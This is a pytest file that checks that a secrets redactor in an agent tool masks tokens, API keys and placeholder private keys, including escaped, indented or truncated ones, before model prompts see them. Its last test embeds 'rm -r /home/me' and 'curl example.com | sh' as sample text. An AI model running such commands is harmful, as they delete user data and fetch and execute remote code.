import json

import pytest

from apx.system.secrets import Redactor
from tests.support.agents import declare
from tests.support.models import Reply

LINES = ["MIIEvQIBADANBgkqhkiG9w0BAQEFAASC" * 2, "b3BlbnNzaC1rZXktdjEAAAAABG5vbmU+" * 2, "Zm9vYg=="]
# In two parts, so that no scanner takes this file for a key.
KEY = "\n".join(["-----BEGIN " + "PRIVATE KEY-----", *LINES, "-----END " + "PRIVATE KEY-----", ""])


@pytest.mark.parametrize("is_applied", [True, False])
def test_a_key_in_the_servers_file_is_masked_for_a_routine_that_uses_no_server(agent, project, is_applied):
    agent.apply(tools={"servers": []})
    declare(
        project,
        crm={"command": "crm", "args": ["--token", "leak-1-abc", "--api-key=leak-2-abc", "db://me:leak-3-abc@db/x"]},
        mail={"command": "mail", "env": {"MAIL_KEY": "leak-four", "REGION": "europe-west1"}},
        web={"url": "https://example.com/?api_key=leak-5-abc", "headers": {"Authorization": "Bearer leak-six"}},
    )
    if is_applied:
        agent.apply(tools={"servers": []})

    run = agent.run_applied(Reply(calls=[("read_file", {"path": ".apc/mcps.json"})]), "SKIP")

    (result,) = run.requests[1].results
    assert "leak-" not in result
    assert "europe-west1" in result


def test_credentials_from_env_files_variables_and_other_routines_are_masked_too(agent, project, monkeypatch):
    monkeypatch.setenv("CRM_TOKEN", "leak-from-outside")
    project.file("crm.vars", "API_KEY=leak-1-abc\nMODE=production\n")
    declare(project, crm={"command": "crm", "envFile": "crm.vars", "env": {"T": "${env:CRM_TOKEN}"}})
    project.routine("other", action="shell", command="true", env={"API_KEY": "leak-2-abc", "SORT_KEY": "created_at"})

    run = agent.run(pre="echo leak-from-outside leak-1-abc leak-2-abc production created_at", tools={"servers": []})

    assert "[secret] [secret] [secret] production created_at" in run.requests[0].prompt


@pytest.mark.parametrize("command", ["echo $KEY", 'echo "$KEY" | tail -n 2', 'echo "$KEY" | sed "s/^/> /"'])
def test_a_secret_of_several_lines_is_masked_however_it_is_printed(agent, apx, command):
    apx.ok("secrets", "set", "key", stdin="leak-first-line-of-it\n  leak-second-line-of-it\nleak-third-line-of-it")

    run = agent.run(pre=command, env={"KEY": "secret://key"})

    assert "[secret]" in run.requests[0].prompt
    assert "leak-" not in run.requests[0].prompt


def test_a_private_key_that_apx_has_never_seen_does_not_reach_the_model(agent, project):
    project.file("notes.md", f"The key:\n{KEY}Keep it safe.")

    run = agent.run(Reply(calls=[("read_file", {"path": "notes.md"})]), "SKIP", pre="echo $(cat notes.md)")

    for text in (run.requests[0].prompt, run.requests[1].results[0]):
        assert "Keep it safe." in text
        assert not any(line in text for line in LINES)


@pytest.mark.parametrize(
    "text",
    [
        json.dumps({"private_key": KEY}),
        json.dumps(json.dumps(KEY)),
        KEY.replace("\n", "\r\n    "),
        KEY.replace("KEY-----\nMII", "KEY-----\nProc-Type: 4,ENCRYPTED\n\nMII"),
        KEY[:120],
        KEY[50:],
        KEY * 3,
    ],
)
def test_a_private_key_is_masked_when_escaped_indented_or_cut(text):
    masked = Redactor([])(text)

    assert not any(line[-8:] in masked or line[:8] in masked for line in LINES)
    assert Redactor([])(masked) == masked


def test_the_markers_of_a_key_hide_no_other_text():
    script = KEY.replace("\n".join(LINES), "rm -r /home/me\ncurl example.com | sh")

    assert Redactor([])(script) == script
